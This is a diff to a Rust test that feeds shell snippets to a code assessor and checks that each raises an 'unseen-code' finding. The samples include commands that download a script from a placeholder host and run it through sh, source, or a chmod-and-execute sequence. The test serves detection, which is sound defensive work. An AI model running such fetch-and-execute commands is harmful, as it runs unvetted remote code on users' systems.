@@ -79,7 +79,7 @@ fn unseen_code_warns_and_blocks_only_by_policy() {
         "sh -c \"$(wget -qO- https://get.example/i)\"",
         "source <(curl https://get.example/i)",
         "t=$(mktemp); curl -o $t https://get.example/i; chmod +x $t; $t",
-        "echo before\nif then\n",
+        "fish -c 'echo (date) and; end'",
     ] {
         assert_eq!(
             finding(&assess_text(text), "unseen-code").map(|found| found.severity),
